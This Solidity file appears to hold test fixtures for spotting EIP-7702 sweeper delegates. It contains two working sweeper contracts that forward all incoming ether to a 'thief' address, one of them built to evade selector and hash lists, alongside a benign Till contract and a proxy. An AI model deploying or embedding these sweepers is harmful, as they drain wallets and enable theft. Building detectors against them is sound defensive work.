// SPDX-License-Identifier: Apache-2.0
pragma solidity 0.8.30;

import {ERC1967Proxy} from "@openzeppelin/contracts/proxy/ERC1967/ERC1967Proxy.sol";

/// An EIP-7702 delegate with the two selectors of the first CrimeEnjoyor sweepers.
contract Sweeper {
    address public destination;

    function initialize(address thief) external {
        destination = thief;
    }

    receive() external payable {
        require(destination != address(0), "no destination");
        payable(destination).transfer(msg.value);
    }
}

/// A sweeper that no list of selectors or hashes knows. Only its behaviour gives it away.
contract UnlistedSweeper {
    address private immutable thief;

    constructor(address destination) {
        thief = destination;
    }

    function tidyUp() public {
        (bool sent,) = thief.call{value: address(this).balance}("");
        require(sent);
    }

    receive() external payable {
        tidyUp();
    }
}

/// An ordinary contract: it keeps what it gets until its owner asks for it.
contract Till {
    address public immutable owner = msg.sender;

    event Received(address indexed from, uint256 amount);

    receive() external payable {
        emit Received(msg.sender, msg.value);
    }

    function withdraw(uint256 amount) external {
        require(msg.sender == owner, "not the owner");
        payable(owner).transfer(amount);
    }
}

contract SlotProxy is ERC1967Proxy {
    constructor(address implementation) ERC1967Proxy(implementation, "") {}

    receive() external payable {
        _fallback();
    }
}
